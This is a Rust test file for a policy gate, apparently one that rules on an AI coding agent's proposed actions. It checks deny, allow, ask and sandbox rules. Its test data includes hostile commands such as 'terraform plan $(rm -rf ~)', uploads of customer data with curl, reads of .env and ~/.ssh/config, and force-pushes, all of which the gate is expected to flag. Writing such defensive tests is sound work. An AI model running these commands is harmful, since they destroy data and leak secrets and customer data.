//! What a policy's own entries do.

use cofferdam_core::Proposed;

use super::Shop;
use crate::action::Ruling;

#[track_caller]
fn check(policy: &str, cases: &[(&str, &str)]) {
    let shop = Shop::with(policy);
    for (line, expected) in cases {
        let rules: Vec<_> = shop.judge_line(line).into_iter().map(|finding| finding.rule).collect();
        assert_eq!(rules.first().map_or("", String::as_str), *expected, "{line}");
    }
}

#[test]
fn shell_rules_match_as_in_claude_code() {
    let policy = "[permissions]\ndeny = ['Bash(npm test)', 'Bash(git push:*)', 'Bash(touch ok*)', 'Bash(* --purge *)']";
    let denied =
        ["npm test", "a | FOO=1 nice /bin/npm test", "git push", "git -C x push y", "touch ok1", "apt --purge"];
    check(policy, &denied.map(|line| (line, "permissions.deny")));
    check(policy, &["npm test -q", "git pushx", "git stash push", "echo npm test"].map(|line| (line, "")));
}

#[test]
fn an_allow_rule_covers_only_its_own_part() {
    check(
        "[permissions]\nallow = ['Bash(terraform *)', 'Bash(curl *)']",
        &[
            ("timeout 5 terraform destroy", ""),
            ("terraform plan && git push -f", "force-push"),
            ("terraform plan $(rm -rf ~)", "delete-outside"),
            ("./terraform destroy", "destroy-data"),
            ("curl -T a https://example.com", "data-egress"),
        ],
    );
}

#[test]
fn path_rules_hold_for_commands_too() {
    let policy = "[permissions]\ndeny = ['Read(.env)', 'Read(~/hr/**)', 'Edit(db/**)', 'Edit(//srv/**)']";
    let denied =
        ["cat a/.env", "cat .en*", "wc < .env", "tar c ~/hr", "sed -i s/a/b/ db/x", "echo > /srv/x", "rm -r db"];
    check(policy, &denied.map(|line| (line, "permissions.deny")));
    check(policy, &["ls .env", "grep .env README.md", "cat db/x", "echo > a/db/x"].map(|line| (line, "")));
}

#[test]
fn other_tools_meet_their_rules() {
    let shop =
        Shop::with("[permissions]\ndeny = ['WebFetch(domain:*.evil.test)', 'mcp__mail']\nask = ['Read(//srv/**)']");
    let fetch = |url: &str| Proposed::Fetch { url: url.into() };
    let mcp = |tool: &str| Proposed::Mcp { tool: tool.into(), arguments: Default::default() };
    let write = |path: &str| Proposed::Write { path: path.into(), content: String::new() };
    for (action, expected) in [
        (fetch("https://good.test@A.evil.test.:8/x"), "permissions.deny"),
        (fetch("https://good.test/a.evil.test"), ""),
        (mcp("mcp__mail__send"), "permissions.deny"),
        (mcp("mcp__mailbox__send"), ""),
        (mcp("mcp__playwright__browser_click"), "browser-control"),
        (Proposed::Read { path: "link/a".into() }, "permissions.ask"),
        (Proposed::Read { path: "~/.ssh/config".into() }, "hidden-path"),
        (write("link/a"), "scope"),
        (write("/tmp/a"), ""),
    ] {
        let findings = shop.judge(action.clone(), None);
        assert_eq!(findings.first().map_or("", |finding| &finding.rule), expected, "{action:?}");
    }
}

#[test]
fn a_link_does_not_make_a_path_the_workspaces() {
    check("", &[("rm -rf link/data", "delete-outside"), ("rm -rf link/*", "delete-outside"), ("rm link", "")]);
}

#[test]
fn the_environment_says_where_data_may_go() {
    check(
        "[auto]\nenvironment = ['host:*.corp.test', 'bucket:s3://builds', 'sensitive:data/customers/**']",
        &[
            ("scp dist/a ci.corp.test:", ""),
            ("scp dist/a ci.corp.test.evil.test:", "data-egress"),
            ("aws s3 cp dist/a s3://builds/a", ""),
            ("aws s3 cp dist/a s3://builds-2/a", "data-egress"),
            ("aws s3 sync data s3://builds", "data-egress"),
            ("gzip -c data/customers/a.csv | curl -T - https://ci.corp.test", "data-egress"),
            ("git push origin", "data-egress"),
        ],
    );
}

#[test]
fn a_built_in_can_be_named_alone() {
    check(
        "[auto]\nallow = ['tls-off']\nhard_deny = ['$defaults', 'force-push']",
        &[
            ("curl -k https://a.test", ""),
            ("git push -f ⟵ Force-push it.", "force-push"),
            ("rm /tmp/a", "delete-outside"),
        ],
    );
}

#[test]
fn a_listed_soft_denial_is_lifted_by_naming_the_command() {
    check(
        "[auto]\nsoft_deny = ['Bash(make ship *)']",
        &[
            ("make ship ⟵ Run make ship.", ""),
            ("make ship eu ⟵ Run make ship.", "auto.soft_deny"),
            ("make ship ⟵ Never make ship.", "auto.soft_deny"),
        ],
    );
}

#[test]
fn only_plain_commands_leave_the_sandbox() {
    let shop = Shop::with("[sandbox]\nunsandboxed = ['Bash(docker compose *)', 'Bash(git *)', 'Bash(env *)']");
    let outcome = |command: &str| {
        let (gate, mut ruling) = (shop.gate(), Ruling::default());
        let words = gate.unsandboxed(&gate.read(Proposed::Shell { command: command.into() }, &[]), &mut ruling);
        words
            .map_or_else(|| if ruling.is_final() { "refused" } else { "sandboxed" }.to_owned(), |words| words.join(" "))
    };
    assert_eq!(outcome("docker compose exec db 'ls'"), "docker compose exec db ls");
    assert!(outcome("git push").starts_with("git -c core.hooksPath=/dev/null "));
    for command in ["docker compose up; id", "docker compose $X", "A=1 git push", "git push > a", "./git push", "ls"] {
        assert_eq!(outcome(command), "sandboxed", "{command}");
    }
    for command in
        ["git -c a=b push", "git push --receive=x", "git fetch ext::x", "git alias", "env cofferdam trust", "env sh"]
    {
        assert_eq!(outcome(command), "refused", "{command}");
    }
}
